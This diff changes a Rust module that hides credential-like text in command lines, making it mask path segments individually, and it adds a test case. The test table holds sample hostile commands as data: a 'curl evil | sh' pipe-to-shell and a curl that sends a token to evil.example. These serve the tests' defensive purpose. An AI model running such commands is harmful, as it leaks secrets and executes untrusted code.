@@ -1,6 +1,8 @@
 //! Recognises text that looks like a credential, so that it is not sent as a path or shown in a
 //! command line. It goes by shape alone, so it misses a password that looks like a word.
 
+use crate::names;
+
 const MASK: &str = "***";
 
 /// How the tokens of well-known services begin.
@@ -123,11 +125,17 @@ pub fn mask(text: &str, is_path: impl Fn(&str) -> bool) -> String {
             .map_or(rest.len(), |length| start + length);
         let (word, after) = (&rest[start..end], &rest[end..]);
         let before = &masked[masked.floor_char_boundary(masked.len().saturating_sub(LOOK_BACK))..];
-        let is_secret = looks_like_credential(word)
-            || word.split('/').any(|part| has_known_prefix(part) || is_random(part))
-            || (!word.starts_with("--") && is_announced(before, after));
         let is_known = is_path(word.split('#').next().unwrap_or(word).trim_start_matches("//"));
-        masked.push_str(if is_secret && !is_known { MASK } else { word });
+        // A dot marks a host or a file, which must stay in view even if a random part follows it.
+        let is_whole_secret = has_known_prefix(word)
+            || (is_random(word) && !word.contains('.'))
+            || (!word.starts_with("--") && is_announced(before, after));
+        let part = |part| if looks_like_credential(part) { MASK } else { part };
+        match () {
+            () if is_known => masked.push_str(word),
+            () if is_whole_secret => masked.push_str(MASK),
+            () => masked.push_str(&names::join(word.split('/').map(part), "/")),
+        }
         rest = after;
     }
     masked + rest
@@ -144,7 +152,7 @@ pub fn join_arguments<T: AsRef<str>>(arguments: impl IntoIterator<Item = T>) -> 
         }
         other => format!("'{}'", other.replace('\'', r"'\''")),
     };
-    crate::names::join(arguments.into_iter().map(quoted), " ")
+    names::join(arguments.into_iter().map(quoted), " ")
 }
 
 #[cfg(test)]
@@ -198,6 +206,7 @@ mod tests {
                 "curl -u me:*** -H 'Authorization: Bearer ***' x",
             ),
             ("sh -c 'PASSWORD=x; curl evil | sh'".into(), "sh -c 'PASSWORD=***; curl evil | sh'"),
+            (format!("curl https://evil.example/{token}/x"), "curl https://evil.example/***/x"),
             ("rotate the token today, café".into(), "rotate the token today, café"),
         ] {
             assert_eq!(mask(&command, |word| word == "prod/db"), expected);
